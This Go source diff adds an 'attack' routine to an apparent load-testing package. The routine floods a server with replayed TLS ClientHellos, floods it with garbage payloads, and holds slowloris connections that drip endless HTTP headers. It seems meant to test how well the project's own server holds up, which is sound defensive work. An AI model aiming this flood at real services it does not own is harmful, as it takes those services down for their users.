@@ -1,0 +1,106 @@
+package load
+
+import (
+	"bytes"
+	"context"
+	"crypto/tls"
+	"io"
+	"net"
+	"sync"
+	"sync/atomic"
+	"time"
+)
+
+// The attack's strength. It is the same whatever the server does about it.
+const (
+	hellosPerSecond  = 3000
+	garbagePerSecond = 1000
+	lorisesPerSource = 64
+	// AttackRate is the least number of connections that an attack attempts each second.
+	AttackRate = hellosPerSecond + garbagePerSecond
+
+	// An attacker gives up on a connection long before its SYN would be sent again.
+	attackersPatience = 250 * time.Millisecond
+	dripEvery         = time.Second
+)
+
+// attack gives a third of its clients to each kind of abuse, and counts their attempts.
+func (j Job) attack(ctx context.Context) Tally {
+	var attempts atomic.Int64
+	var attackers sync.WaitGroup
+	sources, began := j.Clients/3, time.Now()
+	wave := func(first, perSecond int, attempt func(client int)) {
+		atRate(ctx, perSecond, func(n int) {
+			attempts.Add(1)
+			attackers.Go(func() { attempt(first + n%sources) })
+		})
+	}
+	hello, garbage := recordHello(), bytes.Repeat([]byte("junk "), 60)
+	attackers.Go(func() { wave(j.First, hellosPerSecond, func(client int) { provoke(ctx, client, hello) }) })
+	attackers.Go(func() { wave(j.First+sources, garbagePerSecond, func(client int) { provoke(ctx, client, garbage) }) })
+	for n := range sources * lorisesPerSource {
+		attackers.Go(func() {
+			for rest(ctx, dripEvery*time.Duration(n)/time.Duration(sources*lorisesPerSource)); ctx.Err() == nil; rest(ctx, dripEvery) {
+				attempts.Add(1)
+				drip(ctx, j.First+2*sources+n%sources)
+			}
+		})
+	}
+	attackers.Wait()
+	return Tally{Done: int(attempts.Load()), Took: time.Since(began)}
+}
+
+func rest(ctx context.Context, d time.Duration) {
+	select {
+	case <-ctx.Done():
+	case <-time.After(d):
+	}
+}
+
+// atRate catches up when it has fallen behind.
+func atRate(ctx context.Context, perSecond int, start func(n int)) {
+	for n, began := 0, time.Now(); ctx.Err() == nil; rest(ctx, 5*time.Millisecond) {
+		for ; n < int(time.Since(began).Seconds()*float64(perSecond)); n++ {
+			start(n)
+		}
+	}
+}
+
+// provoke sends its message, and leaves at the first byte of an answer.
+func provoke(ctx context.Context, client int, message []byte) {
+	ctx, cancel := context.WithTimeout(ctx, attackersPatience)
+	defer cancel()
+	conn, err := dial(ctx, client)
+	if err != nil {
+		return
+	}
+	defer conn.Close()
+	if _, err := conn.Write(message); err == nil && conn.SetDeadline(time.Now().Add(attackersPatience)) == nil {
+		_, _ = conn.Read(make([]byte, 1))
+	}
+}
+
+// drip sends headers that never end, until the server hangs up.
+func drip(ctx context.Context, client int) {
+	connecting, cancel := context.WithTimeout(ctx, dripEvery)
+	defer cancel()
+	conn, err := dialTLS(connecting, client, "http/1.1")
+	if err != nil {
+		return
+	}
+	defer conn.Close()
+	for _, err = io.WriteString(conn, "GET / HTTP/1.1\r\n"); err == nil && ctx.Err() == nil; {
+		rest(ctx, dripEvery)
+		_, err = io.WriteString(conn, "X-Drip: .\r\n")
+	}
+}
+
+// recordHello returns a ClientHello. Replayed, it costs the server a key exchange and a signature, and its sender nothing.
+func recordHello() []byte {
+	near, far := net.Pipe()
+	defer far.Close()
+	go func() { _ = tls.Client(near, clientTLS("http/1.1")).Handshake() }() // It ends with the pipe.
+	hello := make([]byte, 4<<10)
+	n, _ := far.Read(hello) // A pipe that is open cannot fail.
+	return hello[:n]
+}
